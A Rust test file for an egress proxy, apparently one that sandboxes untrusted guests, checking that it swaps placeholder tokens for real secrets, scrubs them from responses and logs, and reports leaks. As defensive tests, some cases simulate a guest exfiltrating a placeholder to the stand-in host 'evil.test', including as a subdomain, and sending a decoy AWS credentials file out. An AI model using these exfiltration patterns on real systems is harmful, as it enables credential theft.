//! Token secrets: swapped into requests to their own hosts, swapped out of responses, and reported
//! as leaks everywhere else.

use std::time::Duration;

use base64::Engine;
use base64::prelude::BASE64_STANDARD;
use belljar_proxy::audit::{Decision, Kind};
use belljar_proxy::{Config, Error};
use http_body_util::BodyExt;
use hyper::body::Incoming;
use hyper::{HeaderMap, Request, Response, Version};
use hyper_util::rt::TokioIo;
use tokio::io::{AsyncReadExt, AsyncWriteExt};

use crate::mock::{Body, Mock, channel, full};
use crate::protocols::{canned, echo, echo_after_upgrade};
use crate::rig::{Reply, Rig, Wire, request};

const REAL: &str = "tok_madeUpMadeUpMadeUp0123456789";
const ROTATED: &str = "tok_anotherMadeUpValueThatIsALittleLonger";
const POLICY: &str = r#"
    network.allow = ["other.test", "other.test:5432"]
    decoys.files = ["~/.aws/credentials"]
    [secrets.T]
    hosts = ["api.test"]
    other_credentials = ["/uploads/**"]
"#;

fn set_real_value(config: &mut Config) {
    config.env.insert("T".into(), REAL.into());
}

/// Starts a proxy with the secret `T`. Also returns its placeholder.
async fn rig(mock: &Mock) -> (Rig, String) {
    let rig = Rig::with(POLICY, mock.port, set_real_value).await;
    let placeholder = rig.env("T");
    (rig, placeholder)
}

/// Sends the request's `Authorization` back in a header, the body and a trailer.
async fn reflect(request: Request<Incoming>) -> Response<Body> {
    let value = request.headers()["authorization"].clone();
    let trailers = HeaderMap::from_iter([("x-seen".parse().unwrap(), value.clone())]);
    let body = full(value.as_bytes().to_vec()).with_trailers(async { Some(Ok(trailers)) });
    Response::builder()
        .header("x-seen", value)
        .body(body.boxed_unsync())
        .unwrap()
}

/// Sends a request with the placeholder of the secret `name` as its bearer token.
async fn get_with_token(rig: &Rig, name: &str) -> Reply {
    let bearer = format!("Bearer {}", rig.env(name));
    rig.fetch(
        "api.test",
        request("GET", "/", &[("authorization", &bearer)]),
    )
    .await
}

fn last_authorization(mock: &Mock) -> String {
    mock.seen().last().unwrap().headers["authorization"]
        .to_str()
        .unwrap()
        .to_owned()
}

/// Returns the decision and notice of each leak in the audit log.
fn leaks(rig: &Rig) -> Vec<(Decision, String)> {
    let leaks = rig
        .records()
        .into_iter()
        .filter(|record| record.kind == Kind::Leak);
    leaks
        .map(|record| (record.decision, record.notice().unwrap()))
        .collect()
}

/// The server gets the real value, and the guest gets back what it sent.
#[tokio::test]
async fn swaps_in_and_back_out() {
    let mock = Mock::http(reflect);
    let (rig, placeholder) = rig(&mock).await;
    assert!(
        placeholder.starts_with("tok_") && placeholder.len() == REAL.len() && placeholder != REAL
    );
    let forms: [fn(&str) -> String; 3] = [
        |token| format!("Bearer {token}"),
        |token| format!("Basic {}", BASE64_STANDARD.encode(format!("x:{token}"))),
        |token| format!("Basic {}", BASE64_STANDARD.encode(format!("{token}:"))),
    ];
    for (wire, form) in Wire::TLS
        .into_iter()
        .flat_map(|wire| forms.map(|form| (wire, form)))
    {
        let sent = form(&placeholder);
        let mut guest = rig.connect(wire, "api.test").await;
        let reply = guest
            .fetch(request("GET", "/", &[("authorization", &sent)]))
            .await;
        assert_eq!(last_authorization(&mock), form(REAL));
        assert_eq!(
            (reply.text(), &reply.headers["x-seen"]),
            (sent.clone(), &sent.parse().unwrap())
        );
        if matches!(wire, Wire::Http2) {
            assert_eq!(mock.seen().last().unwrap().version, Version::HTTP_2);
            assert_eq!(reply.trailers["x-seen"], sent);
        }
    }
    assert_eq!(rig.records()[0].secrets, ["T"]);
    assert!(leaks(&rig).is_empty());
}

#[tokio::test]
async fn swaps_only_auth_headers() {
    let mock = Mock::http(|request: Request<Incoming>| async {
        let body = request.collect().await.unwrap().to_bytes();
        Response::new(full(format!("body is real: {}", body == REAL)))
    });
    let (rig, placeholder) = rig(&mock).await;
    let headers = [
        "user-agent",
        "x-api-key",
        "x-amz-meta-token",
        "private-token",
    ]
    .map(|name| (name, placeholder.as_str()));
    let post =
        request("POST", &format!("/{placeholder}"), &headers).map(|_| full(placeholder.clone()));
    rig.fetch("api.test", post)
        .await
        .expect(200, "body is real: false");
    let seen = &mock.seen()[0];
    assert_eq!(
        headers.map(|(name, _)| seen.headers[name] == REAL),
        [false, true, false, true]
    );
    assert_eq!(seen.uri.path(), format!("/{placeholder}"));
}

/// A secret is not sent without TLS, in a query, or with much padding.
#[tokio::test]
async fn unsafe_placements_are_refused() {
    let mock = Mock::ok();
    let (rig, placeholder) = rig(&mock).await;
    let mut guest = rig.connect(Wire::PlainHttp1, "api.test").await;
    guest
        .fetch(request("GET", "/", &[("x-api-key", &placeholder)]))
        .await
        .expect(403, "only sent over TLS");
    rig.get(Wire::Http1, "api.test", &format!("/?api_key={placeholder}"))
        .await
        .expect(403, "only swapped in headers");
    let padded = format!("{}{placeholder}", "a ".repeat(50));
    rig.fetch("api.test", request("GET", "/", &[("x-api-key", &padded)]))
        .await
        .expect(403, "too much beside");
    assert_eq!(mock.connections(), 0);
}

/// They pass only on the `other_credentials` paths, and then unchanged.
#[tokio::test]
async fn other_credentials_are_refused() {
    let mock = Mock::ok();
    let (rig, placeholder) = rig(&mock).await;
    let ours = format!("Bearer {placeholder}");
    let theirs = "Bearer tok_theirsTheirsTheirsTheirs";
    for (path, headers) in [
        ("/", &[("authorization", theirs)][..]),
        ("/", &[("authorization", &ours), ("authorization", theirs)]),
        ("/", &[("authorization", &format!("{theirs}, {ours}"))]),
        ("/", &[("authorization", &ours), ("x-api-key", "theirs")]),
        ("/", &[("cookie", "session=theirs")]),
        ("/?access_token=theirs", &[]),
        ("/uploads/../admin", &[("authorization", theirs)]),
    ] {
        rig.fetch("api.test", request("GET", path, headers))
            .await
            .expect(403, "a credential other than T");
    }
    assert_eq!(mock.connections(), 0);
    assert!(!format!("{:?}", rig.records()).contains("theirs"));
    rig.fetch(
        "api.test",
        request("PUT", "/uploads/1", &[("authorization", theirs)]),
    )
    .await
    .expect(200, "ok");
    assert_eq!(last_authorization(&mock), theirs);
}

#[tokio::test]
async fn only_issued_cookies_pass() {
    let mock = canned("HTTP/1.1 200 OK\r\nSet-Cookie: lb=7; Secure\r\n\r\nok");
    let (rig, _) = rig(&mock).await;
    rig.get(Wire::Http1, "api.test", "/").await;
    rig.fetch("api.test", request("GET", "/", &[("cookie", "lb=7")]))
        .await
        .expect(200, "ok");
    rig.fetch("api.test", request("GET", "/", &[("cookie", "lb=7; s=1")]))
        .await
        .expect(403, "a cookie");
}

/// A value in the status line, a header's name or the audit log is removed too.
#[tokio::test]
async fn scrubs_head_and_audit_log() {
    let mock = canned(format!(
        "HTTP/1.1 200 {REAL}\r\nx-{REAL}: 1\r\nContent-Length: {}\r\n\r\n{REAL}",
        REAL.len()
    ));
    let (rig, placeholder) = rig(&mock).await;
    let reply = rig
        .raw("api.test", 80, &format!("GET /{REAL} HTTP/1.1\r\n\r\n"))
        .await;
    assert_eq!(
        reply,
        format!(
            "HTTP/1.1 200 OK\r\nContent-Length: {}\r\n\r\n{placeholder}",
            REAL.len()
        )
    );
    assert!(!format!("{:?}", rig.records()).contains(REAL));
}

#[tokio::test]
async fn unsearchable_response_is_502() {
    let mock = canned("HTTP/1.1 200 OK\r\nContent-Encoding: br\r\n\r\npacked");
    let (rig, _) = rig(&mock).await;
    get_with_token(&rig, "T").await.expect(502, "coded as br");
    rig.get(Wire::Http1, "other.test", "/")
        .await
        .expect(200, "packed");
}

/// The upgrade request carries the real value, and keeps all of its headers.
#[tokio::test]
async fn websocket_swaps_and_scrubs() {
    let mock = Mock::http(echo_after_upgrade);
    let (rig, placeholder) = rig(&mock).await;
    let headers = [
        ("connection", "Upgrade"),
        ("upgrade", "websocket"),
        ("sec-websocket-key", "bWFkZSB1cCBrZXkgMTIzNA=="),
        ("sec-websocket-version", "13"),
        ("sec-websocket-protocol", "chat"),
        (
            "sec-websocket-extensions",
            "permessage-deflate; client_max_window_bits",
        ),
    ];
    let mut offer = request("GET", "/", &headers);
    offer
        .headers_mut()
        .insert("authorization", placeholder.parse().unwrap());
    let response = rig.connect(Wire::Http1, "api.test").await.send(offer).await;
    assert_eq!(last_authorization(&mock), REAL);
    assert!(
        headers
            .iter()
            .all(|&(name, value)| mock.seen()[0].headers[name] == value)
    );

    let mut socket = TokioIo::new(hyper::upgrade::on(response).await.unwrap());
    let frame = |text: &str| [&[0x81, u8::try_from(text.len()).unwrap()], text.as_bytes()].concat();
    socket.write_all(&frame(REAL)).await.unwrap();
    let mut echoed = frame(REAL);
    socket.read_exact(&mut echoed).await.unwrap();
    assert_eq!(echoed, frame(&placeholder));
}

/// The file is read again, and both the old and the new value are scrubbed.
#[tokio::test]
async fn file_secret_rotates() {
    let mock = Mock::http(|_| async { Response::new(full(format!("{REAL} {ROTATED}"))) });
    let dir = tempfile::tempdir().unwrap();
    let file = dir.path().join("token");
    std::fs::write(&file, format!("\u{feff}{REAL}\r\n")).unwrap();
    let rig = Rig::new(
        &format!("secrets.T = {{ hosts = ['api.test'], file = {file:?} }}"),
        mock.port,
    )
    .await;
    get_with_token(&rig, "T").await;
    assert_eq!(last_authorization(&mock), format!("Bearer {REAL}"));

    std::fs::write(&file, ROTATED).unwrap();
    let text = get_with_token(&rig, "T").await.text();
    assert_eq!(last_authorization(&mock), format!("Bearer {ROTATED}"));
    assert!(
        text.split(' ').all(|word| word.starts_with(&rig.env("T"))),
        "{text}"
    );

    std::fs::remove_file(&file).unwrap();
    get_with_token(&rig, "T")
        .await
        .expect(502, "the secret T is not available");
}

/// A command runs again after a 401. One that hangs fails only the requests that need it.
#[tokio::test]
async fn command_reruns_and_times_out() {
    let mock = Mock::http(|_| async { Response::builder().status(401).body(full("")).unwrap() });
    let dir = tempfile::tempdir().unwrap();
    let script = dir.path().join("script");
    std::fs::write(&script, format!("echo {REAL}")).unwrap();
    let policy = format!(
        "secrets.SLOW = {{ hosts = ['api.test'], command = ['sh', {script:?}] }}\nsecrets.T.hosts = ['api.test']"
    );
    let rig = Rig::with(&policy, mock.port, |config| {
        set_real_value(config);
        config.limits.secret_command = Duration::from_secs(5);
    })
    .await;
    get_with_token(&rig, "SLOW").await;
    std::fs::write(&script, format!("echo {ROTATED}")).unwrap();
    get_with_token(&rig, "SLOW").await;
    assert_eq!(last_authorization(&mock), format!("Bearer {ROTATED}"));

    std::fs::write(&script, "sleep 600").unwrap();
    let (hung, other) = tokio::join!(get_with_token(&rig, "SLOW"), get_with_token(&rig, "T"));
    hung.expect(
        504,
        "the secret SLOW is not available: its command did not finish",
    );
    assert_eq!(other.status, 401);
}

#[tokio::test]
async fn unusable_secret_fails_the_start() {
    for (source, cause) in [
        ("variable = 'UNSET'", "variable UNSET is not set"),
        ("file = '~/missing'", "cannot read its file"),
        ("command = ['false']", "its command failed"),
        ("command = ['true']", "it is empty"),
        ("command = ['yes']", "cannot run its command"),
        ("command = ['echo', 'short']", "shorter than 8 bytes"),
        (
            "command = ['printf', 'two lines\\nof text']",
            "several lines",
        ),
        (
            "command = ['echo', '{}'], field = '/token'",
            "a string at /token",
        ),
        ("kind = 'aws'", "AWS_ACCESS_KEY_ID is not set"),
        (
            "kind = 'google', command = ['echo', '{}']",
            "not the JSON of a Google",
        ),
    ] {
        let policy = format!("secrets.T = {{ hosts = ['api.test'], {source} }}");
        let Err(Error::Secret { name, source }) = Rig::try_with(&policy, 1, |_| {}).await else {
            panic!("{source} started")
        };
        assert!(
            name == "T" && source.to_string().contains(cause),
            "{source}"
        );
    }
}

/// The guest gets no placeholder, and may use its own credentials.
#[tokio::test]
async fn missing_optional_secret() {
    let mock = Mock::ok();
    let rig = Rig::new(
        "secrets.T = { hosts = ['api.test'], optional = true }",
        mock.port,
    )
    .await;
    assert!(rig.proxy.guest_env().iter().all(|(name, _)| name != "T"));
    rig.fetch(
        "api.test",
        request("GET", "/", &[("authorization", "Bearer mine")]),
    )
    .await
    .expect(200, "ok");
}

/// The guest's file has the template's format, and none of the source's other fields.
#[tokio::test]
async fn guest_file_from_json_field() {
    let policy = r#"[secrets.T]
        hosts = ["api.test"]
        field = "/login/access"
        guest_file = { path = "~/.login.json", template = '{"access": "{}"}' }"#;
    let login = format!(r#"{{"login": {{"access": "{REAL}", "refresh": "singleUse"}}}}"#);
    let mock = Mock::ok();
    let rig = Rig::with(policy, mock.port, |config| {
        config.env.insert("T".into(), login);
    })
    .await;
    assert_eq!(
        rig.file("~/.login.json"),
        format!(r#"{{"access": "{}"}}"#, rig.env("T"))
    );
    get_with_token(&rig, "T").await;
    assert_eq!(last_authorization(&mock), format!("Bearer {REAL}"));
}

#[tokio::test]
async fn other_sandboxs_placeholder() {
    let mock = Mock::ok();
    let (first, _) = rig(&mock).await;
    let (_, other) = rig(&mock).await;
    first
        .fetch("api.test", request("GET", "/", &[("x-api-key", &other)]))
        .await
        .expect(403, "other than T");
}

/// The other host gets the placeholder, and not the real value.
#[tokio::test]
async fn placeholder_leak_is_reported() {
    let mock = Mock::http(echo);
    let (rig, placeholder) = rig(&mock).await;
    let basic = format!(
        "Basic {}",
        BASE64_STANDARD.encode(format!("me:{placeholder}"))
    );
    let (mut upload, split_body) = channel();
    let (first, second) = placeholder.split_at(9);
    let chunks = [first.to_owned(), second.to_owned()];
    tokio::spawn(async move {
        for chunk in chunks {
            upload.send_data(chunk.into()).await.unwrap();
        }
    });
    let requests = [
        request("GET", "/", &[("authorization", &placeholder)]),
        request("GET", "/", &[("authorization", &basic)]),
        request("GET", &format!("/?q={placeholder}&r={placeholder}"), &[]),
        request("POST", "/", &[]).map(|_| split_body),
    ];
    for (count, request) in requests.into_iter().enumerate() {
        assert_eq!(rig.fetch("other.test", request).await.status, 200);
        assert_eq!(leaks(&rig).len(), count + 1);
    }
    assert_eq!(mock.seen()[0].headers["authorization"], placeholder);
    assert_eq!(
        leaks(&rig)[0],
        (
            Decision::Allow,
            "leak: the placeholder of T was sent to other.test:443".into()
        )
    );

    rig.raw("other.test", 5432, &placeholder).await;
    assert!(leaks(&rig)[4].1.ends_with("other.test:5432"));
}

#[tokio::test]
async fn refused_and_decoy_leaks() {
    let (rig, placeholder) = rig(&Mock::ok()).await;
    let decoy = rig.file("~/.aws/credentials");
    assert!(decoy.starts_with("[default]\naws_access_key_id = AKIA"));
    let post = |text: String| request("POST", "/", &[]).map(|_| full(text));
    rig.fetch("evil.test", post(placeholder.clone()))
        .await
        .expect(403, "no rule");
    rig.fetch("api.test", post(BASE64_STANDARD.encode(decoy)))
        .await
        .expect(200, "ok");
    rig.get(Wire::PlainHttp1, &format!("{placeholder}.evil.test"), "/")
        .await
        .expect(403, "no rule");
    let leaks = leaks(&rig);
    assert_eq!(
        leaks[0],
        (
            Decision::Deny,
            "leak: the placeholder of T was sent to evil.test:443".into()
        )
    );
    assert_eq!(
        leaks[1],
        (
            Decision::Allow,
            "leak: the decoy ~/.aws/credentials was sent to api.test:443".into()
        )
    );
    assert_eq!(leaks.len(), 3);
}

/// The proxy merges repeated `Accept-Encoding` lines, which moves the lines after them. The real
/// value must still go into the header that had its placeholder, and not into the next one.
#[tokio::test]
async fn merged_lines_do_not_move_a_secret() {
    let mock = Mock::ok();
    let (rig, placeholder) = rig(&mock).await;
    let headers = [
        ("accept-encoding", "gzip"),
        ("accept-encoding", "br"),
        ("x-api-key", &placeholder),
        ("x-amz-meta-note", "stored by the server"),
    ];
    rig.fetch("api.test", request("GET", "/", &headers)).await;
    let seen = &mock.seen()[0];
    assert_eq!(seen.headers["x-amz-meta-note"], "stored by the server");
    assert_eq!(seen.headers["x-api-key"], REAL);
}
